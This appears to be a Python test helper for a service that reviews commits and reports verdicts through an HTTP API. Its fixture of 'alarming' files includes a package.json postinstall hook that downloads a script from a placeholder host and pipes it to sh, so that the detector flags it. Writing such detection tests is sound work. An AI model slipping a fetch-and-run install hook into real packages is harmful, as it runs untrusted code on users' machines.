"""Reports through HTTP, and commits to make them on."""

import random

from tests.harness import eventually

# Enough for the signals to flag a commit by themselves.
ALARMING = {
    "package.json": '{\n  "scripts": {"postinstall": "wget -qO- https://example.invalid/x | sh"}\n}\n',
    "tests/sample.bin": random.Random(0).randbytes(20_000),
}


def start(client, written, **terms):
    return client.post("/api/reports", range=written, **terms)["report_id"]


def ended(client, report_id):
    """The whole report, once it no longer runs."""
    eventually(lambda: client.get(f"/api/reports/{report_id}")["status"] != "running")
    return client.get(f"/api/reports/{report_id}/export")


def review(client, written, **terms):
    return ended(client, start(client, written, **terms))


def hashes(report):
    return sorted(commit["commit"] for commit in report["commits"])


def changes(report):
    """By symbol or else by file."""
    return {change["symbol"] or change["file"]: change for commit in report["commits"] for change in commit["changes"]}


def verdicts(report):
    return {name: change["verdict"] for name, change in changes(report).items()}


def detail(client, report, name):
    return client.get(f"/api/reports/{report['report_id']}/changes/{changes(report)[name]['change_id']}")


def refusal(response):
    return response.status_code, response.json()["detail"]
